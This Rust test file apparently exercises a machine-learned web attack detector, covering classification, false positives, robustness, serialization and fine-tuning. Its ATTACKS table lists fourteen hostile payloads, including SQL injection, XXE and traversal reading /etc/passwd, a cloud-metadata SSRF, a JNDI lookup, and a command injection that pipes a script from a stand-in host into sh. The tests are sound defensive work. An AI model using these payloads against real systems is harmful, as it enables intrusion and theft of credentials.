//! The embedded cascade, its file, its training and its correction.

use std::sync::Arc;

use bartizan_corpus::{Content, Row};
use bartizan_detect::cascade::{Cascade, TrainOptions};
use bartizan_detect::{Class, Detector, Hit};
use bartizan_ml::Rng;
use bartizan_request::Field;

const ATTACKS: [(&str, Class); 14] = [
    ("' UNION SELECT username, password FROM users--", Class::Sqli),
    ("'; return this.password.match(/^a.*$/); //", Class::Nosql),
    ("*)(uid=*))(|(uid=*", Class::Ldap),
    ("'] | //user/password | x['", Class::Xpath),
    ("<img src=x onerror=alert(1)>", Class::Xss),
    ("../../../../etc/passwd", Class::Traversal),
    ("; curl http://a.example/x.sh | sh", Class::Cmdi),
    ("${jndi:ldap://a.example/x}", Class::Code),
    ("{{''.__class__.__mro__[1].__subclasses__()}}", Class::Ssti),
    ("<!--#exec cmd=\"id\" -->", Class::Ssi),
    ("<!DOCTYPE a [<!ENTITY b SYSTEM \"file:///etc/passwd\">]>", Class::Xxe),
    ("http://169.254.169.254/latest/meta-data/", Class::Ssrf),
    ("x\r\nSet-Cookie: a=b", Class::Crlf),
    ("!!python/object/apply:os.system ['id']", Class::Deser),
];

fn worst(cascade: &Cascade, text: &str) -> Option<Hit> {
    let mut hits = Vec::new();
    let field = Field::of_value(text.as_bytes());
    cascade.examine(&field, Detector::THRESHOLD, &mut |hit| hits.push(hit));
    hits.into_iter().max_by(|a, b| a.score.total_cmp(&b.score))
}

fn row(attack: bool, text: &str) -> Row {
    let content = Content::Value(text.to_owned());
    Row { attack, class: None, content, source: Arc::from("test"), line: 1 }
}

#[test]
fn each_class_is_caught_and_named() {
    let cascade = Cascade::embedded();
    for (text, class) in ATTACKS {
        assert_eq!(worst(&cascade, text).map(|hit| hit.class), Some(class), "{text}");
    }
}

#[test]
fn text_that_only_looks_like_an_attack_passes() {
    let cascade = Cascade::embedded();
    for text in [
        "O'Brien & Sons -- est. 1901",
        "Please select one or drop me a line; thanks",
        "How do I use UNION ALL with ORDER BY?",
        "<div id=\"root\"></div>",
        "<p class=lead>Hello <a href=\"/shop?a=1&b=2\">there</a></p>",
        "Dear {{ user.name }}, your total is ${total}",
        "for (let i = 0; i < items.length; i++) { sum += items[i]; }",
        "t sh",
    ] {
        assert_eq!(worst(&cascade, text), None, "{text}");
    }
}

#[test]
fn no_amount_of_prose_hides_an_attack_and_the_span_holds_it() {
    let (cascade, mut rng) = (Cascade::embedded(), Rng::with_seed(1));
    let words: Vec<_> = "we had a lovely time at the old house by the sea".split(' ').collect();
    let mut prose = |most| {
        let count = rng.usize(..most);
        (0..count).map(|_| words[rng.usize(..words.len())]).collect::<Vec<_>>().join(" ")
    };
    for (attack, _) in ATTACKS.iter().filter(|(_, class)| *class != Class::Crlf) {
        for most in [5, 20, 100, 2000] {
            let (before, after) = (prose(most), prose(most));
            let text = format!("{before} {attack} {after}");
            let span = worst(&cascade, &text).unwrap_or_else(|| panic!("{text}")).span;
            assert!(span.start <= before.len() + attack.len() && span.end > before.len());
        }
    }
}

#[test]
fn any_bytes_give_spans_within_the_text() {
    let (cascade, mut rng) = (Cascade::embedded(), Rng::with_seed(1));
    for _ in 0..1000 {
        let mut text = ATTACKS[rng.usize(..ATTACKS.len())].0.repeat(rng.usize(1..4)).into_bytes();
        for _ in 0..rng.usize(..12) {
            text.insert(rng.usize(..=text.len()), rng.u8(..));
        }
        text.truncate(rng.usize(..=text.len()));
        cascade.examine(&Field::of_value(&text), 0.0, &mut |hit| {
            assert!(text.get(hit.span).is_some() && (0.0..=1.0).contains(&hit.score), "{text:?}");
        });
    }
}

#[test]
fn a_saved_cascade_scores_the_same() {
    let cascade = Cascade::embedded();
    let reopened = Cascade::from_file(&cascade.to_file()).unwrap();
    assert!(ATTACKS.iter().all(|(text, _)| worst(&cascade, text) == worst(&reopened, text)));
}

#[test]
fn the_same_seed_trains_the_same_model_on_any_number_of_threads() {
    let rows = Cascade::generated_rows(200, 1);
    let [one, two] = [1, 2].map(|threads| {
        let pool = rayon::ThreadPoolBuilder::new().num_threads(threads).build().unwrap();
        let options = TrainOptions { seed: 7, epochs: Some(1) };
        let cascade = pool.install(|| Cascade::train(&rows, &options, &mut |_| ())).unwrap();
        ATTACKS.map(|(text, _)| worst(&cascade, text))
    });
    assert!(one == two && one.iter().flatten().count() > 7, "{one:?} {two:?}");
}

#[test]
fn fine_tuning_corrects_two_rows_and_keeps_the_rest() {
    let (alarm, miss) = ("db.users.find({age: {$gt: 18}})", "zorp::blick(7) @@ quux!");
    let before = Cascade::embedded();
    assert!(worst(&before, alarm).is_some() && worst(&before, miss).is_none());
    let rows = [row(false, alarm), row(true, miss)];
    let after = before.fine_tuned(&rows, &TrainOptions::default(), &mut |_| ());
    assert!(worst(&after, alarm).is_none() && worst(&after, miss).is_some());
    assert!(ATTACKS.iter().all(|(text, _)| worst(&after, text).is_some()));
}
